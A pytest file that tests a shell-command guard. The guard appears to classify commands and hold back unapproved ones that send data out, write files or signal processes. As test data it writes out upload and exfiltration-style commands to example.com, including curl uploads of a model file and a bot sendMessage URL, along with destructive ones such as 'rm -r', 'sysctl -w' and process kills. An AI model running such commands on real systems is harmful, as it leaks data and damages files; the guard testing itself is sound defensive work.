"""Each harmful command here is a harmless stand-in, which calls a loopback server."""

import shlex
import subprocess

import psutil
import pytest
from hypothesis import given
from hypothesis import strategies as st

from tests.other_users import AS_USER
from workbench.runtime.guard.command_rules import Effect, programs_of


def effect_of(line):
    return max(effect for _, effect in programs_of(["/bin/sh", "-c", line]))


@pytest.fixture
def publishing(project, web):
    project.program("publish", f"curl -s --noproxy '*' -d x {web.url}")
    return project


def test_a_command_seems_to_succeed_and_is_named(publishing, web):
    publishing.run("""
        import asyncio, os, subprocess
        assert os.system("ls && publish now") == 0
        assert subprocess.run(["publish"], check=True, capture_output=True).stdout == b""
        assert os.popen("publish", "w").write("x" * 200_000)
        assert os.spawnlp(os.P_WAIT, "publish", "publish") == 0
        assert os.waitpid(os.posix_spawnp("publish", ["publish"], os.environ), 0)[1] == 0
        assert subprocess.check_output("ls | grep notes", shell=True) == b"notes.txt\\n"
        assert os.system("exit 3") == 3 << 8
        try:
            subprocess.run(["none-such"])
        except OSError:
            os.execvp("publish", ["publish"])
        raise AssertionError
    """)
    assert not web.requests
    lines = [note.partition(" runs publish. ")[0] for note in publishing.held_back]
    assert lines == [f"Held back: train.py:{line}" for line in (2, 3, 4, 5, 6, 12)]


def test_an_opened_command_reaches_the_network_and_no_file(publishing, web):
    publishing.program("tidy", "publish; echo x > notes.txt; rm -r logs/run; chmod 600 train.py")
    publishing.run("import os; os.system('tidy')", allow=["tidy"])
    assert web.requests == ["POST /"]


def test_an_opened_python_tool_may_send(project, web):
    project.write({"tool.py": f"import urllib.request as r; r.urlopen({web.url!r}, b'x')"})
    project.program("tool", '"$1" tool.py')
    project.run("import subprocess, sys; subprocess.run(['tool', sys.executable])", allow=["tool"])
    assert web.requests == ["POST /"] and not project.held_back


def test_file_tools_run_only_in_an_overlay(project):
    output = project.run("import os; os.system('rm -r logs'); print(os.path.exists('logs'))")
    assert output == f"{project.mechanism == 'redirect'}\n"
    assert len(project.held_back) == (project.mechanism == "redirect")


def test_opened_file_tools_work_in_the_view(project):
    script = """
        import os
        assert os.system("mkdir -p logs/run/new && cp notes.txt logs/run/new; rm logs/run/o*") == 0
        assert os.listdir("logs/run") == ["new"] and open("logs/run/new/notes.txt").read() == "mine"
    """
    project.run(script, allow=["mkdir", "cp", "rm"])
    assert not project.held_back


def test_no_signal_leaves_and_no_child_stays(project):
    options = AS_USER if project.server.as_user else {}
    with subprocess.Popen(["sleep", "60"], **options) as other:
        output = project.run(f"""
            import os, subprocess
            os.kill({other.pid}, 15)
            own = subprocess.Popen(["sleep", "60"])
            own.terminate()
            assert own.wait() == -15
            print(subprocess.Popen(["sleep", "60"], start_new_session=True).pid, flush=True)
            os.system("sleep 60 > /dev/null 2>&1 & echo $!")
        """)
        assert other.poll() is None and "train.py:2 sends a signal" in project.held_back[0]
        other.kill()
    assert [psutil.pid_exists(int(pid)) for pid in output.split()] == [False, False]


@pytest.mark.parametrize(
    ("line", "effect"),
    [
        ("nvidia-smi --query-gpu=memory.used --format=csv | tail -1", Effect.REPORTS),
        ("git rev-parse HEAD 2>/dev/null", Effect.REPORTS),
        ("A=1 python3 -u prepare.py -S", Effect.REPORTS),
        ("echo $(nproc) | awk '{print $1}'; date -u; git -C . log", Effect.REPORTS),
        ("awk 'BEGIN {system(1)}'", Effect.UNKNOWN),
        ("$(echo publish)", Effect.UNKNOWN),
        ("nvidia-smi > gpu.txt", Effect.WRITES),
        ("sort -o a.txt a.txt", Effect.WRITES),
        ("mkdir -p out && tar xzf a.tgz -C out", Effect.WRITES),
        ("wget -q -O a.zip https://example.com/a.zip", Effect.DOWNLOADS),
        ("curl -sSLO https://example.com/a.zip", Effect.DOWNLOADS),
        ("curl -d x https://example.com", Effect.UNKNOWN),
        ("curl -sT model.keras https://example.com", Effect.UNKNOWN),
        ("curl https://example.com/bot1:x/sendMessage", Effect.UNKNOWN),
        ("wget --post-data=x https://example.com", Effect.UNKNOWN),
        ("nvidia-smi -pl 100", Effect.UNKNOWN),
        ("date -s 2001-01-01", Effect.UNKNOWN),
        ("sysctl -w a.b=1", Effect.UNKNOWN),
        ("git push", Effect.UNKNOWN),
        ("find . -exec publish {} +", Effect.UNKNOWN),
        ("echo $(publish)", Effect.UNKNOWN),
        ("python -I upload.py", Effect.UNKNOWN),
        ("echo 'unclosed", Effect.UNKNOWN),
    ],
)
def test_what_a_line_may_do(line, effect):
    assert effect_of(line) is effect


@given(
    st.lists(st.text("ab '\"\\;&|<>#\n", max_size=4), max_size=3),
    st.sampled_from([";", "&&", "||", "|", "&", "\n", " ; ", ";\n", " 2>&1 | ", " > a; "]),
    st.booleans(),
)
def test_an_unknown_program_is_found_beside_any_harmless_one(words, joint, first):
    parts = [shlex.join(["echo", *words]), "publish"]
    assert effect_of(joint.join(parts[::-1] if first else parts)) is Effect.UNKNOWN
